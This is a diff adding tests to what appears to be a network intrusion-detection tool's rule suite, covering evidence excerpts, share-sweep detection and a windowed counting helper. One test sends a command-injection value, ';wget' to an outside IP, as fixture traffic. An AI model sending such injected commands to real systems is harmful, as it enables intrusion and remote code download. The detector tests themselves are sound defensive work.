@@ -3,12 +3,16 @@ from base64 import b64encode
 from pathlib import Path
 from urllib.parse import quote
 
+import polars as pl
 import pytest
+from hypothesis import given
+from hypothesis import strategies as st
 
 from tests.detectors.rules.examples import ATTACKS, INNOCENT, STRANGER
-from tests.detectors.rules.traffic import FAR, GATEWAY, PC, SERVER, THIRD, arp, neighbour, several, web
+from tests.detectors.rules.traffic import FAR, GATEWAY, PC, SERVER, THIRD, arp, neighbour, rpc, several, web
 from tests.wire import START, save
 from xtriage.detectors.rules import RULES, RuleDetector
+from xtriage.detectors.rules.matching import _counts
 from xtriage.families import FAMILIES
 from xtriage.flows.evidence import read_evidence
 
@@ -99,9 +103,33 @@ def test_an_attack_in_a_cookie_is_found_but_not_one_in_the_page_that_referred(ju
     assert not judged(web("/", headers=f"Referer: http://a.example/?id={quote(INJECTION)}\r\nA: b\r\n")).detections
 
 
+@pytest.mark.parametrize(("options", "end"), [("-q " * 8, "http://198.51.100.250"), ("-q " * 30, "…")])
+def test_an_excerpt_is_whole_or_shows_that_it_was_cut(judged, options, end):
+    (detection,) = judged(web("/?ip=" + quote(f"1;wget {options}http://198.51.100.250"))).detections
+    assert detection.match.evidence.endswith(end)
+
+
 def test_bodies_need_not_be_utf_8(judged):
     frames = web("/", "name=caf\xe9", answer="caf\xe9") + web("/x", answer="uid=33(www) gid=33(caf\xe9), and so on")
     assert names(judged(frames).detections) == {"command output in a response"}
+
+
+def test_a_sweep_is_found_though_some_of_its_hosts_were_visited_before(judged):
+    def listings(hosts, start, gap):
+        return several(hosts, lambda n: rpc("srvsvc", "NetrShareEnum", time=start + n * gap, server=f"10.0.1.{n + 1}"))
+
+    assert not judged(listings(5, 0, 100)).detections
+    assert names(judged(listings(5, 0, 100) + listings(5, 1000, 1)).detections) == {"share sweep"}
+
+
+@given(st.lists(st.tuples(st.integers(0, 1), st.integers(0, 20), st.integers(0, 5)), min_size=1), st.integers(1, 9))
+def test_distinct_values_are_counted_in_the_busiest_window(rows, seconds):
+    events = pl.DataFrame(rows, ["client", "time", "user"], orient="row").with_columns(pl.col("time") * 10**9)
+    expected = {}
+    for client, start, _ in rows:
+        users = {user for own, time, user in rows if own == client and start <= time <= start + seconds}
+        expected[client] = max(expected.get(client, 0), len(users))
+    assert dict(_counts(events, ("client",), "user", seconds).rows()) == expected
 
 
 def test_zeeks_logs(tmp_path):
